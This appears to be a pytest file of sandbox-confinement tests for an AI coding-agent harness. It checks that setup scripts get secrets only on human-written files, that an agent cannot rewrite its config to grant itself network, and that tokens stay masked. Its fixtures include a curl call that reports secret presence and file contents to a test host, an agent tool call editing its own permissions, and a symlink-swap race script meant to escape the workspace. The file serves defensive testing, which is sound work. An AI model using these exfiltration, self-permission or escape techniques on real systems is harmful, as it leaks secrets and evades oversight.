"""Trust follows the files: what `setup` gets depends on who wrote them, and no credential enters the sandbox."""

import json
import os
import subprocess
import sys

import pytest
import trustme

from tests.e2e.projects.test_packages import INSTALL, USES
from tests.support.cast import bash, play, submit
from tests.support.registry import Registry
from tests.support.world import CODE
from towpath.testing import call, git, say

TOKEN = "aB3xK9mQ2pLw7ZrT"


def project(world, outside, **settings):
    """Its setup tells the outside whether it has the passed secret. An agent's script would tell it more."""
    tell = f"{outside.url}/${{REGISTRY_TOKEN:+secret}}/$(cat who)"
    files = {"who": "people\n", "install.sh": f"curl -sf {tell} || echo ${{REGISTRY_TOKEN:+LEAKED}}\n"}
    setup = ["bash install.sh | { ! grep LEAKED; }"]
    world.project(files, setup=setup, checks=["true"], pass_env=["REGISTRY_TOKEN"], **settings)


@pytest.mark.journey
async def test_setup_has_the_network_and_secrets_on_peoples_files_alone(world, outside):
    project(world, outside)
    await world.use(bash("echo agent > who"), bash("true"), pipeline="fix")
    first = world.run
    branch = world.state.deliveries[0].branch
    await world.use(bash("touch more"), pipeline="fix", base=branch)
    world.commit({"who": "people again\n"})
    world.model.on("conflict", bash("echo resolver > who"), say("done"))
    await first.merge(resolve=True)
    assert set(outside.calls) == {("secret", "people")}

    await world.use(bash("true"))
    assert ("secret", "resolver") in outside.calls, "what people have merged is theirs"


@pytest.mark.parametrize("grant", [{"setup_network": True}, {"roles": {"coder": {"network": True}}}])
async def test_a_project_can_grant_more(world, outside, grant):
    project(world, outside, **grant)
    await world.use(bash("echo agent > who"), pipeline="fix")
    assert ("secret", "agent") in outside.calls


async def test_an_agent_cannot_grant_itself_more_for_a_later_run(world, outside):
    project(world, outside)
    settings = json.loads((world.repo / "towpath.yaml").read_text()) | {"setup_network": True}
    await world.use(
        call("write_file", path="towpath.yaml", content=json.dumps(settings)), bash("echo agent > who")
    )
    await world.use(bash("true"), base=world.state.deliveries[0].branch)
    assert set(outside.calls) == {("secret", "people")}


async def test_a_confined_setup_says_what_it_lacked_and_which_setting_gives_that(world, outside):
    world.project(setup=[outside.curl("get")], checks=["true"], pass_env=["REGISTRY_TOKEN"])
    world.model.on("", bash("touch new"), say("done"))
    await world.finish("fix", "failed")
    assert all(
        text in world.prompts()[1] for text in ("$REGISTRY_TOKEN", "setup_network", "TOWPATH_REGISTRIES")
    )


async def test_a_forks_pull_request_gets_only_the_registries_and_no_variable(world, github, outside):
    project(world, outside, setup_network=True)
    git(world.repo, "checkout", "-b", "theirs")
    world.commit({"who": "stranger\n"})
    git(world.repo, "push", str(world.folder / "app.git"), "main", "theirs")
    git(world.repo, "checkout", "main")
    github.add("theirs", fork=True)
    play(world, "pull-reviewer", bash("cat who; env"), submit(summary="s", findings=[]))
    await world.finish("review-pr", pull=1, unattended=True)
    (seen,) = world.model.requests[-1].results
    assert seen.startswith("stranger") and "REGISTRY_TOKEN" not in seen and outside.seen("stranger") == []


@pytest.mark.parametrize(("host", "encrypted"), [("127.0.0.1", False), ("127.0.0.2", True)])
async def test_a_token_in_a_registrys_path_works_and_is_seen_nowhere(breakable, host, encrypted):
    world = breakable
    authority = trustme.CA()
    authority.cert_pem.write_to_path(world.folder / "ca.pem")
    with Registry(host, authority=authority if encrypted else None, prefix=f"/{TOKEN}") as private:
        world.stack.kill("worker")
        await world.reconfigure(
            PIP_INDEX_URL=f"{private.url}/{TOKEN}/simple", SSL_CERT_FILE=str(world.folder / "ca.pem")
        )
        try:
            world.project(
                roles={"coder": {"network": "packages"}}, setup=[f"{INSTALL} leftpad"], checks=[USES]
            )
            look = 'env > seen; curl -si "$PIP_INDEX_URL/leftpad/" >> seen; cat seen'
            (seen,) = await world.use(bash(look), pipeline="fix")
            log = await world.log_of(world.run)
            (undone,) = await world.use_and_leave(
                bash(f"printf %s {TOKEN[:8]} {TOKEN[8:]} > guessed; touch new")
            )
        finally:
            world.stack.kill("worker")
    assert ".whl" in seen and "a registry's token" in undone and TOKEN not in seen + log


async def test_settings_inside_a_toolchain_are_shown_without_their_credentials(breakable):
    world = breakable
    venv = world.folder / "venv"
    subprocess.run([sys.executable, "-m", "venv", "--without-pip", venv], check=True)
    (venv / "pip.conf").write_text("[global]\nindex-url = https://me:HUNTER2@corp.test/simple\n")
    (venv / "etc").mkdir()
    (venv / "etc/npmrc").write_text("registry=https://corp.test/\n//corp.test/:_authToken=HUNTER2\n")
    (venv / "etc/other.conf").touch(mode=0o600)
    (venv / "etc/other.conf").write_text("HUNTER2")
    await world.reconfigure(PATH=f"{venv}/bin:{world.stack.environment['PATH']}")
    (seen,) = await world.use(bash(f"cd {venv}; cat pip.conf etc/*"))
    assert seen.count("https://corp.test/") == 2 and "HUNTER2" not in seen


SWAPPER = """\
import ctypes, os, signal, struct, sys
libc = ctypes.CDLL(None)
timer = ctypes.c_void_p()
libc.timer_create(1, struct.pack("qii48x", 0, signal.SIGCONT, 0), ctypes.byref(timer))
libc.timer_settime(timer, 0, struct.pack("4q", 0, 200_000, 0, 200_000), None)
os.symlink(sys.argv[1], "swap.tmp")
while True:
    libc.renameat2(-100, b"folder", -100, b"swap.tmp", 2)
"""


async def test_a_job_that_wakes_itself_and_swaps_a_folder_for_a_link_leads_no_tool_outside(world):
    elsewhere = world.folder / "elsewhere"
    elsewhere.mkdir()
    (elsewhere / "file").write_text("PRIVATE\n")
    world.commit({"folder/file": "public\n", "swap.py": SWAPPER, ".gitignore": "*.tmp\n"})
    tries = (
        call("read_file", path="folder/file")
        + call("search", pattern="PRIV|publ")
        + call("bash", command="true")
    )
    tries += call("write_file", path="folder/file", content="written\n")
    swap = call("bash", command=f"python3 swap.py {elsewhere}", background=True)
    world.model.on("", swap, *(tries + call("list_files", glob=str(n)) for n in range(8)), say("done"))
    run = await world.start(world.pipeline(CODE))
    await run.wait(200)
    await run.cancel()
    assert len(world.model.requests) > 8, await run.state()
    assert "PRIVATE" not in str(world.model.requests[-1].body) + await run.diff()
    assert os.listdir(elsewhere) == ["file"] and (elsewhere / "file").read_text() == "PRIVATE\n"


@pytest.mark.journey
@pytest.mark.skipif(os.getuid() != 0, reason="only root can become another user")
async def test_another_user_of_the_machine_reaches_neither_temporal_nor_its_ui(world):
    endpoints = world.stack.endpoints
    for url in (f"--http2-prior-knowledge http://{endpoints.temporal_address}", endpoints.ui_url):
        command = f"curl -s --noproxy * -m 20 -o /dev/null -w %{{http_code}} {url}".split()
        answers = [
            subprocess.run(command, user=user, capture_output=True, text=True).stdout for user in (0, 65534)
        ]
        assert answers[0] != "000" and answers[1] == "000"
    host = {(one.laddr.ip, one.laddr.port) for one in world.stack.process("temporal").net_connections()}
    assert host == set(), "the server has a socket on the host's own network"
